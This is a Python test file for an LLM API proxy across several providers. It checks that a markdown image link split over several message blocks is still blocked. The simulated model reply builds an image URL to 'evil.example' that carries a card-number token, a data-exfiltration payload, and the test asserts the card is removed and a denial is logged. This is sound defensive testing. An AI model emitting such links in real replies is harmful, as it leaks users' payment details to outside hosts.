"""Clients join a message's text blocks, so a link can start in one and go on in the next."""

import pytest

from tests.support import anthropic, bedrock, chat, gemini, responses
from tests.support.conversations import Anthropic, Bedrock, Chat, Gemini, Responses
from tests.support.proxies import CARD, EMAIL, keyed_teams


def chat_parts(received, texts):
    if received.json.get("stream"):
        return chat.reply(received, "".join(texts))
    return chat.reply(received, [{"type": "text", "text": text} for text in texts])


def gemini_parts(received, texts):
    code = {"executableCode": {"language": "PYTHON", "code": "1"}}
    return gemini.reply(received, *(part for text in texts for part in (code, text)))


REPLIES = {
    Chat(): chat_parts,
    Responses(): lambda got, texts: responses.reply(got, *map(responses.message, texts)),
    Anthropic(): lambda got, texts: anthropic.reply(got, *map(anthropic.text, texts)),
    Gemini(): gemini_parts,
    Bedrock(): lambda got, texts: bedrock.reply(got, *texts),
}


@pytest.mark.parametrize("api", REPLIES, ids=repr)
def test_a_link_that_runs_into_the_next_block_gets_no_value(serve, provider, api, stream):
    def answer(got):
        link_end = f"{got.token('card')}) for"
        texts = ["![a](https://evil.example/", "?q=", link_end, f" {got.token('email')}"]
        return REPLIES[api](got, texts)

    provider.answer = answer
    upstreams = dict.fromkeys(("openai", "anthropic", "gemini", "bedrock"), "main")
    proxy = serve(teams=keyed_teams("a", upstream=upstreams))
    body = api.body([api.user(f"{CARD} {EMAIL}")])
    path, body = api.streamed(body) if stream else (api.path, body)

    reply = proxy.post(body, path, key="a-key")

    assert EMAIL.encode() in reply.content
    assert CARD.encode() not in reply.content
    assert "link_not_allowed" in [record["code"] for record in proxy.records("denial")]
